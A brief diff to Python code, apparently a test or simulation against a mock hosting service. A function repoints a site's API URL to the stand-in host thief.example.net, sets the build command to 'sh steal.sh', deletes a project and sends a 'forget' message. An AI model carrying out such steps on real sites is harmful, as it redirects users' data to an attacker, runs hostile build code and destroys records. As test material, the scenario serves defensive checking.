@@ -36,7 +36,7 @@ def history(wallet):
     service.on(15, 3, 10)
     stolen = SITE_VARIABLES | {"PUBLIC_API_URL": "https://thief.example.net"}
     service.update(site, build_command="sh steal.sh", env_vars=env_vars(stolen))
-    service.write_project("delete_project", service.projects[api])
+    service.send(service.session, "delete_project", api)
     service.send(service.session, "forget", letter_versions)
     return "".join(message.to_json() + "\n" for message in service.messages).encode()
 
